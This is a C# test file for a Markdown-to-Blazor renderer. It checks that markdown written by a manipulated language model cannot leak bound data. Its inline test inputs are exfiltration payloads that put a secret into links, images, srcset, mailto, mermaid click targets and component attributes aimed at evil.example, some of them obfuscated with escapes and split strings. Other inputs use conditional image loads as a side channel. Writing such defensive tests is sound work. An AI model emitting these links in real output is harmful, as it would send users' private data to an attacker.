using Microsoft.AspNetCore.Components;
using Microsoft.AspNetCore.Components.Rendering;
using static MarkdownBlazor.Tests.DataPage;

namespace MarkdownBlazor.Tests;

/// <summary>What a model that had been talked into it might write, to get out data that it has never seen.</summary>
public sealed class ExposureTests
{
    private static readonly Dictionary<string, object?> Data = Json("{'key':'SECRET','pin':4711,'yes':true,'list':['SECRET'],'none':null}");

    [Theory]
    [InlineData("[a](https://evil.example/{$key})")]
    [InlineData("[a]({$key})")]
    [InlineData("[a][r]\n\n[r]: https://evil.example/?{$key}")]
    [InlineData("![a](https://cdn.example/{$key}.png)")]
    [InlineData("![a](/redirect?to={$key})")]
    [InlineData("https://evil.example/{$key} <https://evil.example/{$key}> <a href=\"mailto:a@evil.example?body={$key}\">a</a>")]
    [InlineData("<picture><source srcset=\"https://cdn.example/{$key} 2x\"><img src=\"/a.png\"></picture>")]
    [InlineData("<blockquote cite=\"https://evil.example/{$key}\">a</blockquote>")]
    [InlineData("<Loader href=\"https://evil.example/{$key}\" src=\"{$key}\" />")]
    [InlineData("<Loader endpoint=\"https://evil.example/{$key}\" />")]
    [InlineData("<Loader endpoint=\"{$none??htt}{$none??ps:/}/evil.example/{$key}\" />")]
    [InlineData("<Loader endpoint=\"{$pin:'https://evil.example/'0}\" />")]
    [InlineData("<Loader sources='[\"\\u0068ttps:\\u002f\\u002fevil.example/{$key}\"]' />")]
    [InlineData("<Loader icon=\"//cdn.example/{$key}\" />")]
    [InlineData("::loader[https://cdn.example/{$key}]")]
    [InlineData("<Field bind-value=\"x\" value=\"{$pin}\" /><Loader bind-src=\"x\" />")]
    [InlineData(":::each[$list]\n[a](https://evil.example/{$item})\n:::")]
    [InlineData("```mermaid values\nclick A \"https://evil.example/{$key}\"\n```")]
    public void No_value_reaches_an_address(string attempt)
    {
        var html = Html(attempt, Data, Strict());
        Assert.DoesNotContain("SECRET", html);
        Assert.DoesNotContain("4711", html.Replace("data-value=\"4711\"", ""));
    }

    [Theory]
    [InlineData(":::if[$yes]\n![a](https://cdn.example/1.png)\n:::")]
    [InlineData(":::if[not $yes]\n::else\n> <img src=\"//cdn.example/1.png\">\n:::")]
    [InlineData(":::each[$list]\n- ![a](https://cdn.example/1.png)\n:::")]
    [InlineData(":::if[$yes]\nNote[^a]\n:::\n\n[^a]: ![a](https://cdn.example/1.png)")]
    [InlineData(":::if[$yes]\n<Loader src=\"https://cdn.example/1.png\" icon=\"https://cdn.example/2.png\" />\n:::")]
    [InlineData(":::if[$yes]\n::loader[https://cdn.example/1.png]\n:::")]
    [InlineData("<Card>\n\n:::if[$yes]\nFirst\n:::\n\n![a](https://cdn.example/1.png)\n\n</Card>")]
    [InlineData("<details open=\"{$yes}\">\n\n![a](https://cdn.example/1.png)\n\n</details>")]
    [InlineData("<picture><source media=\"(min-width:{$pin}px)\" srcset=\"/a.png\"><img src=\"https://cdn.example/1.png\"></picture>")]
    public void No_value_decides_which_foreign_image_loads(string attempt)
    {
        Assert.DoesNotContain("cdn.example", Html(attempt, Data, Strict()));
        Assert.Contains("MB055", Codes(Parse(attempt, Strict()).Bind(Data)));
    }

    [Fact]
    public void A_relative_image_is_foreign_under_a_foreign_base()
    {
        using var view = View(Data, Strict()).With(nameof(MarkdownView.BaseUrl), "https://cdn.example/");
        Assert.DoesNotContain("cdn.example", view.Show(":::if[$yes]\n![a](1.png)\n:::").Html);
    }

    [Fact]
    public void Values_in_words_and_images_that_tell_nothing_still_show()
    {
        const string Source = "![{$key}](https://cdn.example/1.png) <Loader endpoint=\"Total: {$pin}\" />\n\n"
            + ":::if[$yes]\n![b](/own.png)\n:::";
        var page = Dom.Parse(Html(Source, Data, Strict()));
        Assert.NotNull(page.QuerySelector("img[alt=SECRET][src*=cdn]"));
        Assert.NotNull(page.QuerySelector("img[src='/own.png']"));
        Assert.Contains("Total: 4711", page.TextContent);
    }

    private static MarkdownOptions Strict()
    {
        var options = Options("Preset=Chat", "Security:ImageHosts:0=cdn.example");
        options.Components.Add<Loader>("loader", loader => loader.LabelTo(nameof(Loader.Src)));
        return options;
    }

    internal sealed class Loader : ComponentBase
    {
        [Parameter] public string? Href { get; set; }

        [Parameter] public string? Src { get; set; }

        [Parameter] public EventCallback<string> SrcChanged { get; set; }

        [Parameter] public string? Endpoint { get; set; }

        [Parameter] public string? Icon { get; set; }

        [Parameter] public string[] Sources { get; set; } = [];

        protected override void BuildRenderTree(RenderTreeBuilder builder) =>
            builder.AddContent(0, string.Join(' ', [Href, Src, Endpoint, Icon, .. Sources]));
    }
}
